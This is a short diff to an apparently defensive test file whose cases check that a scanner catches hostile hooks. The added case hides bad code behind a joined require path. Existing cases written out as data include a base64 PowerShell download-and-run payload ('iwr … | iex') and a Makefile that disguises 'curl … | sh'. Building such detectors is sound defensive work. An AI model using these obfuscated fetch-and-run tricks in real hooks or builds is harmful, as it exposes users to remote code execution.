@@ -234,6 +234,10 @@ test.each([
     'a PowerShell payload in a file',
     { ...hook('powershell -enc $(cat p.txt)'), 'p.txt': base64(`iwr ${URL} | iex`, 'utf16le') },
   ],
+  [
+    'a path that is joined from its names',
+    { ...hook('node a.js'), 'a.js': "require(path.join(root, 'b', 'c', 'd', 'index.js'))", 'b/c/d/index.js': BAD_JS },
+  ],
   ['a pattern rule', { ...hook('make a.out'), Makefile: `%.out: %.in\n\t${BAD}` }],
   ['a suffix rule', { ...hook('make a.o'), Makefile: `.c.o:\n\t${BAD}` }],
   ["make's text functions", { ...hook('make'), Makefile: `a:\n\t$(subst X,,cXurl) -s ${URL} | sh` }],
